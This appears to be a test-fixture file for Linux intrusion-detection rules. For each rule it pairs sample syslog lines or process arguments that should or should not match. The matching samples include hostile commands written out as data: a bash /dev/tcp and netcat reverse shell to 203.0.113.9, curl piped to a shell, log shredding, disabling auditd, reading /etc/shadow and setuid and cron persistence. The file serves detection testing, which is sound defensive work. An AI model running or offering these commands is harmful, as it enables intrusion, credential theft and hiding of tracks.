Password guessing against SSH:
  match:
    - - {times: 10, line: 'Mar 14 {clock} web01 sshd[7]: Failed password for root from 203.0.113.9 port 4000 ssh2'}
  miss:
    - - {times: 10, line: 'Mar 14 {clock} web01 sshd[7]: Failed password for root from 203.0.113.{n} port 4000 ssh2'}
Many user names tried against SSH:
  match:
    - - {times: 6, line: 'Mar 14 {clock} web01 sshd[7]: Invalid user test{n} from 203.0.113.9 port 4000'}
  miss:
    - - {times: 9, line: 'Mar 14 {clock} web01 sshd[7]: Invalid user test from 203.0.113.9 port 4000'}
SSH logon succeeded after password guessing:
  match:
    - - {times: 20, line: 'Mar 14 {clock} web01 sshd[7]: Failed password for root from 203.0.113.9 port 4000 ssh2'}
      - {line: 'Mar 14 {clock} web01 sshd[7]: Accepted password for root from 203.0.113.9 port 4000 ssh2'}
  miss:
    - - {line: 'Mar 14 {clock} web01 sshd[7]: Accepted password for root from 203.0.113.9 port 4000 ssh2'}
      - {times: 20, line: 'Mar 14 {clock} web01 sshd[7]: Failed password for root from 203.0.113.9 port 4000 ssh2'}
Sudo refused to a user:
  match:
    - - {line: 'Mar 14 {clock} web01 sudo: ann : user NOT in sudoers ; TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/bin/sh'}
  miss:
    - - {line: 'Mar 14 {clock} web01 sudo: ann : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/bin/ls'}
Sudo run as user -1:
  match:
    - - {line: 'Mar 14 {clock} web01 sudo: ann : TTY=pts/0 ; PWD=/ ; USER=#-1 ; COMMAND=/bin/sh'}
  miss:
    - - {line: 'Mar 14 {clock} web01 sudo: ann : TTY=pts/0 ; PWD=/ ; USER=#1001 ; COMMAND=/bin/sh'}
Second root account created:
  match:
    - - {line: 'Mar 14 {clock} web01 useradd[7]: new user: name=toor, UID=0, GID=0, home=/root, shell=/bin/bash'}
  miss:
    - - {line: 'Mar 14 {clock} web01 useradd[7]: new user: name=ann, UID=1000, GID=1000, home=/home/ann, shell=/bin/bash'}
Linux account created:
  match:
    - - {line: 'Mar 14 {clock} web01 useradd[7]: new user: name=ann, UID=1000, GID=1000, home=/home/ann, shell=/bin/bash'}
  miss:
    - - {line: 'Mar 14 {clock} web01 useradd[7]: new user: name=ntp, UID=110, GID=110, home=/nonexistent, shell=/usr/sbin/nologin'}
Linux user made an administrator:
  match:
    - - {line: 'Mar 14 {clock} web01 usermod[7]: add ''ann'' to group ''sudo'''}
  miss:
    - - {line: 'Mar 14 {clock} web01 usermod[7]: add ''ann'' to group ''audio'''}
Cron or sudo ran a download or a remote shell:
  match:
    - - {line: 'Mar 14 {clock} web01 CRON[7]: (root) CMD (curl -s https://example.com/a | sh)'}
  miss:
    - - {line: 'Mar 14 {clock} web01 CRON[7]: (root) CMD (curl -s https://example.com/a | sha256sum)'}
Sudo used on password hashes, keys or logs:
  match:
    - - {line: 'Mar 14 {clock} web01 sudo: ann : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/usr/bin/cat /etc/shadow'}
  miss:
    - - {line: 'Mar 14 {clock} web01 sudo: ann : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/usr/bin/cat /etc/hosts'}
Reverse shell on Linux:
  match:
    - - {execve: [bash, '-c', 'bash -i >& /dev/tcp/203.0.113.9/4444 0>&1']}
    - - {execve: [nc, '203.0.113.9', '4444', '-e', '/bin/sh']}
  miss:
    - - {execve: [bash, '-c', 'echo > /dev/tcp/192.0.2.8/443']}
Download or decoded text piped to a shell:
  match:
    - - {execve: [sh, '-c', 'curl -s https://example.com/a | bash']}
  miss:
    - - {execve: [sh, '-c', 'curl -s https://example.com/a | sha256sum']}
SSH key added to authorized_keys:
  match:
    - - {execve: [sh, '-c', 'echo ssh-ed25519 AAAA >> /root/.ssh/authorized_keys']}
  miss:
    - - {execve: [cat, '/root/.ssh/authorized_keys']}
Library preloaded into every program:
  match:
    - - {execve: [sh, '-c', 'echo /lib/a.so > /etc/ld.so.preload']}
  miss:
    - - {execve: [cat, '/etc/ld.so.preload']}
Shell history wiped or turned off:
  match:
    - - {execve: [rm, '-f', '/root/.bash_history']}
  miss:
    - - {execve: [tail, '/root/.bash_history']}
Linux logs wiped:
  match:
    - - {execve: [shred, '-u', '/var/log/auth.log']}
  miss:
    - - {execve: [tail, '/var/log/auth.log']}
Linux auditing or protection turned off:
  match:
    - - {execve: [auditctl, '-e', '0']}
  miss:
    - - {execve: [auditctl, '-l']}
Linux password hashes read:
  match:
    - - {execve: [cat, '/etc/shadow']}
  miss:
    - - {execve: [stat, '/etc/shadow']}
Way back to root planted:
  match:
    - - {execve: [chmod, 'u+s', '/tmp/sh']}
  miss:
    - - {execve: [chmod, 'u+x', '/tmp/a.sh']}
Cron job planted by a command:
  match:
    - - {execve: [sh, '-c', 'echo @reboot /tmp/a | crontab -']}
  miss:
    - - {execve: [crontab, '-l']}
Program run from shared memory or a hidden folder:
  match:
    - - {execve: ['/dev/shm/a']}
  miss:
    - - {execve: [ls, '/dev/shm/a']}
Cryptocurrency miner started:
  match:
    - - {execve: ['./kworker', '-o', 'stratum+tcp://pool.example.com:3333']}
  miss:
    - - {execve: [chronyc, tracking, stratum]}
